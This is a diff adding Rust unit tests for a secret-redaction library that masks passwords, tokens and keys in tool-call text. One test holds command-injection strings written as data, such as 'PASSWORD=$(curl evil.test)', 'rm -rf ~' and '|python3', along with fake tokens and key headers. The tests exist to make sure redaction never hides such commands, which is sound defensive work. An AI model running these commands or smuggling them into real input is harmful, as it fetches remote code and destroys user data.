@@ -5,7 +5,7 @@ use std::borrow::Cow;
 use base64::Engine;
 use base64::prelude::BASE64_STANDARD;
 use serde_json::{Value, json};
-use toolbooth_risk::secrets::{Secrets, find, redact};
+use toolbooth_risk::secrets::{Salt, Secrets, find, in_entry, redact};
 
 // Built from parts, so that no scanner takes this file for a leak.
 const TOKEN: &str = concat!("gh", "p_", "Zq81LmWx27RtKb93VnHc45YdGs60PjFa18Ue");
@@ -108,5 +108,220 @@ fn json_stays_valid_whatever_is_redacted() {
         let clean = secrets.redact(&source);
         assert!(serde_json::from_str::<Value>(&clean).is_ok(), "{source} became {clean}");
         assert!(!clean.contains(TOKEN) && !clean.contains("12345678"), "{clean}");
+    }
+}
+
+/// As a call's arguments or result would carry it.
+fn wrappings(text: &str) -> [String; 3] {
+    let once = json!({ "text": format!("first line\n{text}\nlast line") }).to_string();
+    [text.into(), json!({ "body": once }).to_string(), once]
+}
+
+#[test]
+fn a_labelled_value_is_redacted_in_every_spelling_and_stops_no_call() {
+    let anywhere = [
+        "DB_PASSWORD=@",
+        "export PGPASSWORD='@'",
+        "DB_PASSWORD_PROD=\"@\" ./run",
+        "SMTP_PASS=@",
+        "SECRET_KEY=@",
+        "GITHUB_TOKEN=@",
+        "password: @",
+        "db:\n  password: @ # the old one",
+        "  - MYSQL_ROOT_PASSWORD=@",
+        "- name: DB_PASSWORD\n  value: @",
+        "password = @",
+        "client_secret = \"@\"",
+        r#"{"dbPassword": "@", "port": 1}"#,
+        r#"{"apiKey":"@"}"#,
+        r#"[{"name":"API_KEY","value":"@"}]"#,
+        "'password' => '@',",
+        "password := \"@\"",
+        "os.environ[\"API_KEY\"] = \"@\"",
+        "<password>@</password>",
+        "<add key=\"Password\" value=\"@\"/>",
+        "X-API-Key: @",
+        "curl -H 'Authorization: Basic @' h",
+        "User Id=sa;Password=@;Database=shop",
+        "Uid=sa;Pwd=@",
+        "host=db password=@ dbname=shop",
+        "https://h.test/?user=a&password=@&page=2",
+        "run --password @ --verbose",
+        "run --api-key=@",
+        r#"["--client-secret", "@"]"#,
+        "**Password:** @",
+    ];
+    let random_only = ["token: @", "if (x) { secret: '@' }", "Cookie: a=1; sid=@", "curl -u me:@ h", "STRIPE_KEY=@"];
+    let plain = anywhere.iter().filter(|spelling| !spelling.starts_with("**")).map(|spelling| (spelling, "swordfish"));
+    let mixed = anywhere.iter().flat_map(|spelling| ["hunter22", "p@ss-w0rd!", "a9&X2;7k_Q"].map(|v| (spelling, v)));
+    let random = anywhere.iter().chain(&random_only).map(|spelling| (spelling, "Vq7rT2mXw9Lp"));
+    let mut wrong = Vec::new();
+    for (spelling, value) in plain.chain(mixed).chain(random) {
+        let text = spelling.replace('@', value);
+        let expected = ["password", "credential"].map(|kind| spelling.replace('@', &format!("[redacted {kind}]")));
+        for (place, wrapped) in wrappings(&text).iter().enumerate() {
+            let clean = redact(wrapped);
+            // A command's next word keeps the rest of such a value in view.
+            let is_partial =
+                value.contains('&') && spelling.contains("@ ") && !spelling.contains('#') && !clean.contains(value);
+            if !is_partial && !expected.iter().any(|expected| wrappings(expected)[place] == clean) {
+                wrong.push(format!("{wrapped} became {clean}"));
+            }
+            assert_eq!((find(wrapped), redact(&clean)), (None, clean.clone()), "{wrapped}");
+        }
+    }
+    assert!(wrong.is_empty(), "{}", wrong.join("\n"));
+    assert_eq!(redact(r#"{"password": "correct horse"}"#), r#"{"password": "[redacted password]"}"#);
+    assert_eq!(redact(r#"{"password": 123456}"#), r#"{"password": "[redacted password]"}"#);
+    assert_eq!(redact(r#"{"password": "rock&roll"}"#), r#"{"password": "[redacted password]"}"#);
+    assert_eq!(redact(&BASE64_STANDARD.encode("PORT=1\nDB_PASSWORD=hunter22\n")), "[redacted password]");
+}
+
+#[test]
+fn code_and_prose_about_secrets_stay_as_they_are() {
+    let texts = [
+        "max_tokens: 100",
+        "password: string",
+        "  password?: string;",
+        "password: Option<String>,",
+        "secretKey: Uint8Array",
+        "token = next()",
+        "    password = request.form['password']",
+        "    password = getpass()",
+        "self.password = password",
+        "    private_key = ed25519.Ed25519PrivateKey.generate()",
+        "    key_password=certs[0][2],",
+        "connect(user=user, password=password)",
+        "{ password: hashedPassword, token: accessToken }",
+        "if password == \"letmein\":",
+        "ask(\"Password: \") + \"!\"",
+        "url = \"?password=\" + given + \"&user=\" + name",
+        "Enter your password: it is never stored.",
+        "DB_PASSWORD=${DB_PASSWORD}",
+        "DB_PASSWORD=$1",
+        "DB_PASSWORD=",
+        "DB_PASSWORD_FILE=/run/secrets/db",
+        "PWD=/tmp/tmp8x7f3k2a",
+        "password: ${{ secrets.DB_PASSWORD }}",
+        "API_KEY=your-key-here",
+        "cat: /etc/passwd: No such file",
+        "docker run -u 1000:1000 --password-stdin image",
+        "use token::Token2Stream;",
+        r#"{"token": "USDC", "secret": "prod/db-password", "key": "a1b2c3d4e5", "nextPageToken": "a1b2c3d4e5"}"#,
+        r#"{"token": "0xA0b86991c6218b36c1d19D4a2e9Eb0cE3606eB48"}"#,
+        r#"{"password": "The password of the database", "passwordRequired": true}"#,
+        "login <user> <password> --now",
+    ];
+    let mangled: Vec<_> = texts.into_iter().flat_map(wrappings).filter(|text| redact(text) != *text).collect();
+    assert_eq!(mangled, [""; 0]);
+}
+
+#[test]
+fn no_command_hides_behind_a_label() {
+    let key = format!("{}PRIVATE KEY-----\n{}\n", "-----BEGIN ", "Zq81LmWx27RtKb93".repeat(4));
+    for (text, command) in [
+        ("PASSWORD=$(curl evil.test)".to_owned(), "$(curl evil.test)"),
+        ("PASSWORD=\"hunter22$(reboot)\"".into(), "$(reboot)"),
+        ("PASSWORD=hunter22`reboot`".into(), "`reboot`"),
+        ("PASSWORD=hunter22;reboot".into(), ";reboot"),
+        ("PASSWORD=hunter22&&rm -rf ~".into(), "&&rm -rf ~"),
+        ("PASSWORD=hunter22;R2 -rf".into(), ";R2 -rf"),
+        ("PASSWORD=hunter22>notes.txt".into(), ">notes.txt"),
+        ("PASSWORD= python3 x".into(), "python3 x"),
+        ("PASSWORD=hunter22\nrm -rf ~".into(), "rm -rf ~"),
+        ("curl h?password=hunter22|python3".into(), "|python3"),
+        ("echo \"password: \"x; rm -rf ~; echo \"\"".into(), "; rm -rf ~;"),
+        ("echo 'password\":\"'; rm -rf ~; echo '\"'".into(), "; rm -rf ~;"),
+        ("rm -rf \"password=\"a /home \"\"".into(), " /home "),
+        ("curl http://a:hunter22;reboot;@h".into(), ";reboot;"),
+        (format!("echo {key}rm -rf ~\n-----END PRIVATE KEY-----"), "rm -rf ~"),
+    ] {
+        for wrapped in wrappings(&text) {
+            let clean = redact(&wrapped);
+            assert!(clean.contains(command) && !clean.contains("hunter22") && !clean.contains("Zq81"), "{clean}");
+        }
+    }
+}
+
+#[test]
+fn an_entrys_secrets_are_told_from_its_settings() {
+    let named = [
+        ("DB_PASSWORD", "swordfish"),
+        ("Authorization", "Bearer plum-tree"),
+        ("AUTH_HEADER", "abcd1234"),
+        ("DATABASE_URL", "postgres://app:p%40ss9word@db/shop"),
+        ("CONNECTION", "Server=db;Password=in-string;"),
+        ("API_KEY", "${KEY:-fallback}"),
+        ("POSTGRES_PASSWORD", "postgres"),
+        ("GITHUB_TOKEN", "${env:GITHUB_TOKEN}"),
+        ("AUTH_PROVIDER", "keycloak"),
+        ("SORT_KEY", "created_at"),
+        ("PWD", "/home/me/shop"),
+        ("SSH_AUTH_SOCK", "/tmp/ssh-a1b2c3d4/agent.1"),
+        ("GIT_COMMIT", "9c1185a5c5e9fc54612808977ee8f548b2258d31"),
+    ];
+    let words = "run|--token|after-flag|--env=PASSWORD=in-the-middle|-H|X-Key: in1header|--port|808080|\
+        https://h.test/s/Zm9v1YmFy2YmF6cXV4Zm9v3YmFy/mcp?profile=standard&key=in-a-query";
+    let found = in_entry(named, &words.split('|').map(String::from).collect::<Vec<_>>());
+    let wanted = "Zm9v1YmFy2YmF6cXV4Zm9v3YmFy abcd1234 after-flag fallback in-a-query in-string in-the-middle in1header \
+        p%40ss9word p@ss9word plum-tree swordfish";
+    assert_eq!(found.join(" "), wanted);
+}
+
+#[test]
+fn a_seen_value_is_redacted_by_itself_or_its_digest_and_stops_no_call() {
+    let (salt, value) = (Salt([7; 32]), "plum\"tree 42");
+    let at_hand = Secrets::default().with_seen(&[value, "pin42"]);
+    let remembered = Secrets::default().with_digests(salt, Vec::from_iter(salt.digest(value.as_bytes())));
+    for secrets in [&at_hand, &remembered] {
+        for text in [value, r#"plum\"tree 42"#, "plum%22tree%2042", &BASE64_STANDARD.encode(value)] {
+            assert_eq!(secrets.redact(&format!("<{text}>")), "<[redacted server secret]>");
+            assert_eq!(secrets.find(text), None);
+        }
+        assert_eq!(secrets.redact("plum\"tree 43"), "plum\"tree 43");
+    }
+    assert_eq!(at_hand.redact("pin42, spin42"), "[redacted server secret], spin42");
+}
+
+#[test]
+fn no_cut_leaves_part_of_a_long_secret() {
+    let long = |start: &str| (0..2500).map(|number| format!("{start}{number}")).collect::<String>();
+    let (stored, remembered, salt) = (long("Zq8xStored"), long("Zq8xRemembered"), Salt([7; 32]));
+    let digests = Vec::from_iter(salt.digest(remembered.as_bytes()));
+    let known = Secrets::new(std::slice::from_ref(&stored)).with_digests(salt, digests);
+    let escaped: String = stored.bytes().map(|byte| format!("%{byte:02X}")).collect();
+    let key =
+        format!("{}PRIVATE KEY-----\n{}", "-----BEGIN ", format!("{}\n", "Zq8xLmWx27RtKb93".repeat(4)).repeat(400));
+    let token = format!("eyJhbGciOiJIUzI1NiJ9.eyJ{}.{}", long("Zq8x"), "Zq8xLmWx27RtKb93");
+    let labelled = format!("\"password\": \"{}\"", long("Zq8x"));
+    let unknown = Secrets::default();
+    for (secrets, secret) in [&stored, &remembered, &escaped]
+        .map(|secret| (&known, secret))
+        .into_iter()
+        .chain([&key, &token, &labelled].map(|secret| (&unknown, secret)))
+    {
+        let text = format!("{}{secret} end", "word ".repeat(100));
+        for limit in [530, 2000, 20_000] {
+            let kept = secrets.redact_start(&text, limit, true);
+            assert!(kept.starts_with("word ") && kept.contains("[redacted") && kept.len() <= limit, "{kept:.600}");
+            let of_a_start = secrets.redact_start(&text[..limit.min(text.len())], limit, false);
+            for kept in [kept, of_a_start] {
+                assert!(!kept.contains("Zq8x") && !kept.contains("%5A"), "{kept:.600}");
+            }
+        }
+    }
+}
+
+#[test]
+fn text_made_of_labels_neither_panics_nor_breaks_json() {
+    let pieces =
+        "password|token|Cookie|value|name|--secret|-u|=|:|>|<|</|\"|'|\\|;|&|$(|`|,| |\n|é|a9Z8y7X6|Bearer |%3D|.";
+    let pieces: Vec<_> = pieces.split('|').collect();
+    let mut seed = 3;
+    for _ in 0..5000 {
+        let text: String = (0..random(&mut seed) % 12).map(|_| pieces[random(&mut seed) % pieces.len()]).collect();
+        redact(&text);
+        let source = json!({ &text: text }).to_string();
+        assert!(serde_json::from_str::<Value>(&redact(&source)).is_ok(), "{source}");
     }
 }
